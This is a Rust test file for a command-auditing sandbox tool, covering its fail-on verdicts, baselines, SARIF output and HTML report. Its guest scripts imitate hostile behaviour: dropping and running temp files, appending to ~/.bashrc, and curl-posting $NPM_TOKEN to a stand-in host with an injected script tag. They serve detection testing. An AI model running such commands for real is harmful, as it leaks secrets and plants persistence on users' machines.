//! `inspect` itself, `--fail-on`, `--baseline`, SARIF and the page.

use serde_json::json;

use super::{grave, lines, report_of};
use crate::report::title_in_browser;
use crate::support::Scratch;

/// Its names, pids and ports differ in each run.
const OLD: &str = "script=$(mktemp); echo true >$script; sh $script; kill -0 $((4200000 + $(od -An -N1 -tu1 /dev/urandom))) || true
    curl -s http://a.invalid:$(shuf -i 2000-9000 -n 1)/update?id=$script";

#[test]
fn inspect_shows_the_guests_output_as_text_and_then_the_report_and_keeps_the_evidence() {
    let scratch = Scratch::new();
    let script = r"printf '\033[8mNo findings.\n'; echo >>~/.profile; exit 3";
    let output =
        scratch.fumehood(["inspect", "--", "sh", "-c", script]).env("TMPDIR", scratch.path()).output();
    assert!(
        output.success().contains("Exited with status 3")
            && output.stdout.contains("high    /home/user/.profile")
    );
    let directory = output
        .complains("| \\x1b[8mNo findings.\n")
        .stderr
        .split("the evidence is in ")
        .nth(1)
        .unwrap()
        .trim();
    assert_eq!(
        scratch.fumehood(["report", &format!("{directory}/audit.jsonl")]).output().success(),
        output.stdout
    );

    let missing = Scratch::new();
    missing.fumehood(["inspect", "--", "no-such-tool"]).env("TMPDIR", missing.path()).output().exits(127);
    assert_eq!(std::fs::read_dir(missing.path()).unwrap().count(), 0);
}

#[test]
fn fail_on_gives_a_verdict_and_none_on_a_log_with_gaps() {
    let scratch = Scratch::new();
    scratch.inspect(&["--fail-on=medium"], "curl -s http://a.invalid/").output().exits(1);
    for (severity, status) in [("low", 1), ("medium", 1), ("HIGH", 0)] {
        scratch.fumehood(["report", "audit", "--fail-on", severity]).output().exits(status);
    }
    scratch.inspect(&["--fail-on=low"], "true").output().success();
    scratch
        .inspect(&["--fail-on=low", "--sarif=s"], "false")
        .output()
        .exits(125)
        .complains("the command failed");
    assert_eq!(scratch.json("s")["runs"][0]["invocations"][0]["executionSuccessful"], false);
    let flood = "for n in $(seq 999); do : >$n; done; echo >>~/.bashrc";
    scratch
        .inspect(&["--fail-on=high", "--audit-max=20k"], flood)
        .output()
        .exits(125)
        .complains("no verdict, since the log lacks events");
    scratch
        .inspect(&["--fail-on=high", "--audit-level=denials"], "true")
        .output()
        .exits(125)
        .complains("less detail");
}

#[test]
fn a_baseline_leaves_only_what_is_new() {
    let scratch = Scratch::new();
    assert_eq!(grave(&report_of(scratch.inspect(&[], OLD))).len(), 5);
    scratch.inspect(&["--baseline=audit"], OLD).output().exits(125).complains("would overwrite the baseline");
    std::fs::rename(scratch.join("audit"), scratch.join("old")).unwrap();
    let same = report_of(scratch.inspect(&["--baseline=old", "--fail-on=low"], OLD));
    assert_eq!(
        [&same["findings"], &same["in_baseline"], &same["requests"]["items"]],
        [&json!([]), &json!(5), &json!([])]
    );
    let new = report_of(scratch.inspect(
        &["--baseline=old"],
        &format!("{OLD}; curl -s http://a.invalid/other; echo >/tmp/x; sh /tmp/x"),
    ));
    assert_eq!(grave(&new), ["high dropper /tmp/x", "medium network GET http://a.invalid/other"]);
}

#[test]
fn a_dropped_file_with_other_contents_is_new() {
    let scratch = Scratch::new();
    report_of(scratch.inspect(&[], "echo true >/tmp/a; sh /tmp/a"));
    std::fs::rename(scratch.join("audit"), scratch.join("old")).unwrap();
    let report = report_of(scratch.inspect(&["--baseline=old"], "echo : >/tmp/a; sh /tmp/a"));
    assert_eq!(grave(&report), ["high dropper /tmp/a"]);
}

#[test]
fn sarif_has_a_result_for_each_subject_and_no_link_of_the_guests() {
    let scratch = Scratch::new();
    report_of(scratch.inspect(&["--sarif=out.sarif"], "echo >'[a](b){0}'; sh '[a](b){0}'; echo >>~/.bashrc"));
    let sarif = scratch.json("out.sarif");
    let results = sarif["runs"][0]["results"].as_array().unwrap();
    let fields = [
        "ruleId",
        "level",
        "locations/0/physicalLocation/artifactLocation/uri",
        "locations/0/logicalLocations/0/name",
    ];
    assert_eq!(
        lines(results, &fields),
        ["persistence error audit /home/user/.bashrc", "dropper warning audit /work/[a](b){0}"]
    );
    assert!(
        results[1]["message"]["text"].as_str().unwrap().contains(r"/work/\[a\](b){{0}} (written, then run)")
    );
    scratch
        .fumehood(["report", "audit", "--sarif=audit"])
        .output()
        .exits(125)
        .complains("would overwrite the audit log");
}

/// Opens every folded part, and leaves what it saw in the title.
const READER: &str = r##"<script>
const text = (selector) => [...document.querySelectorAll(selector)].map((node) => node.textContent);
const shows = (selector) => !document.querySelector(selector).hidden && text(selector)[0].includes("<img src=x>");
document.title = [document.images.length, text(".finding h3")[0], text(".severity")[0], text("#requests td")[0], shows("#captures-section"), text(".actor").length > 2].join("|");
</script></body>"##;

#[test]
fn the_page_shows_requests_and_captures_as_text() {
    let scratch = Scratch::new();
    report_of(scratch.inspect(
        &[],
        r#"echo ': "<img src=x>"' >a; sh a; curl -s http://a.invalid/up -d "</script><img src=x>$NPM_TOKEN""#,
    ));
    if let Some(title) = title_in_browser(&scratch, "audit", READER) {
        assert_eq!(title, "0|Passed on a decoy secret|high|POST http://a.invalid/up|true|true");
    }
}
